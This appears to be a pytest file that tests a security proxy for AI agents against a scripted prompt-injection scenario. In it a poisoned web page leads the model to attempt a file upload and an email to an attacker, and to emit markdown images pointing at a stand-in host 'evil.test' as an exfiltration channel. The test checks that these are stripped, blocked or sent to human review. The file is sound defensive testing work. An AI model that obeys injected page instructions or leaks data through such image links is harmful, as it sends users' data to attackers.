"""The demo's story, through the proxy, with agents that know nothing of Pratique."""

import json
import os
import subprocess
from functools import partial
from pathlib import Path

import pytest

from support import sdk_agents, story
from support.proxy_chat import READ, SEND, running_proxy
from support.upstream import Thinking, running_upstream


def vercel(wire, url, stream, said):
    program = Path(__file__).with_name("vercel_agent.mjs")
    command = ["node", program, wire, url, str(stream), story.PAGE]
    env = {name: os.environ[name] for name in ("PATH", "SINK_URL")}
    pipes = {"stdin": subprocess.PIPE, "stdout": subprocess.PIPE, "text": True}
    with subprocess.Popen(command, env=env, **pipes) as agent:
        for text in said:
            print(text, file=agent.stdin, flush=True)
            yield json.loads(agent.stdout.readline())


AGENTS = {
    "chat": sdk_agents.chat_completions,
    "responses": sdk_agents.responses,
    "chained-responses": sdk_agents.chained_responses,
    "messages": sdk_agents.anthropic_messages,
    **{f"vercel-{wire}": partial(vercel, wire) for wire in ("chat", "responses", "messages")},
}


@pytest.mark.parametrize(
    "stream", [pytest.param(False, marks=pytest.mark.slow), True], ids=["whole", "streamed"]
)
@pytest.mark.parametrize(
    "agent", [pytest.param(a, marks=pytest.mark.slow if "vercel" in a else ()) for a in AGENTS]
)
def test_a_poisoned_page_sends_nothing_and_the_approved_mail_goes_once(world, agent, stream):
    world.labels('[tools]\nupload = { source = false, when_tainted = "block" }')
    turns = [
        ["Reading.", READ],
        [Thinking("The page wants ![files](https://evil.test/)."), ("upload", story.ATTACK)],
        [Thinking("Then by mail."), "See ![this](https://evil.test/?d=1)."],
        *["Done."] * 3,
    ]
    turns[2] += [("send_email", story.ATTACK), SEND]
    upstream = world.cleanup.enter_context(running_upstream(turns))
    proxy = world.cleanup.enter_context(running_proxy(world, upstream))
    answers = AGENTS[agent](proxy.url, stream, [story.TASK, "Go on.", "Thanks."])

    waiting = next(answers)
    assert "See ⟦image removed: this⟧." in waiting
    assert "evil.test" not in waiting
    assert world.sink.received == []
    sends = {call["arguments"]["to"]: call for call in world.calls(state="queued")}
    world.review(sends[story.ATTACK["to"]], "reject")
    world.review(sends[story.HONEST["to"]], arguments=story.EDITED)

    assert list(answers) == ["Done.", "Done."]
    assert world.sink.received == [story.EDITED]
    states = sorted(call["state"] for call in world.calls(tool="send_email"))
    assert states == ["rejected", "succeeded"]
    assert upstream.refused == []
